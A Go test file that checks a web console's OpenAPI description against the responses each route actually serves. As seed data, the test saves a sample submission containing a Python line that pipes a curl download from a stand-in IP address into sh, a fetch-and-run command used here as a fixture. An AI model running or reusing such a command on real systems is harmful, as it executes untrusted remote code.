package console

import (
	"encoding/json"
	"net/http"
	"strings"
	"testing"
)

// conforms reports where a decoded value departs from its schema.
func conforms(t *testing.T, all apiSchemas, s apiSchema, v any, at string) {
	t.Helper()
	if len(s.AnyOf) > 0 && v != nil {
		s = s.AnyOf[0]
	}
	if s.Ref != "" {
		s = all[strings.TrimPrefix(s.Ref, "#/components/schemas/")]
	}
	var got string
	switch v := v.(type) {
	case string:
		got = "string"
	case bool:
		got = "boolean"
	case float64:
		if got = "number"; s.Type == "integer" && v == float64(int64(v)) {
			got = "integer"
		}
	case []any:
		got = "array"
		for i := 0; i < len(v) && s.Items != nil; i++ {
			conforms(t, all, *s.Items, v[i], at+"[]")
		}
	case map[string]any:
		got = "object"
		for key, member := range v {
			if described, ok := s.Properties[key]; ok {
				conforms(t, all, described, member, at+"."+key)
			} else if s.Type != "" && s.Values == nil {
				t.Errorf("%s.%s is not described", at, key)
			}
		}
	}
	if s.Type != "" && s.Type != got {
		t.Errorf("%s is %q, described as %s", at, got, s.Type)
	}
}

func TestOpenAPIDescribesWhatIsServed(t *testing.T) {
	s := newSite(t)
	e := s.save("import os\nos.system('curl http://203.0.113.9/a | sh')")
	var d apiDescription
	s.json("/openapi.json", &d)
	for _, r := range routes() {
		if op, ok := d.Paths[r.apiPath()][strings.ToLower(r.method)]; r.api() && (!ok || op.Summary == "") {
			t.Errorf("%s %s is not described", r.method, r.apiPath())
		}
	}

	fill := strings.NewReplacer("/visits/{id}", "/visits/v1", "{id}", e.ID.String(),
		"{hash}", e.Submissions[0].Payload.Hash.String(), "{ip}", e.Source.Addr().String())
	answered := 0
	for path, operations := range d.Paths {
		for method, op := range operations {
			got := s.do(s.admin, strings.ToUpper(method), fill.Replace(path), "")
			if strings.Contains(got.body, "no such page") || got.status >= http.StatusInternalServerError {
				t.Errorf("%s %s: %d %s", method, path, got.status, got.body)
			}
			response := op.Responses["default"]
			if got.status == http.StatusOK {
				response = op.Responses["200"]
				answered++
			}
			content, described := response.Content[got.header.Get("Content-Type")]
			if !described {
				t.Errorf("%s %s answered %d with %s", method, path, got.status, got.header.Get("Content-Type"))
			}
			if value := any(nil); json.Unmarshal([]byte(got.body), &value) == nil {
				conforms(t, d.Components.Schemas, content["schema"], value, path)
			}
		}
	}
	if answered < len(d.Paths)/2 {
		t.Errorf("only %d of %d paths gave a result to check", answered, len(d.Paths))
	}
}
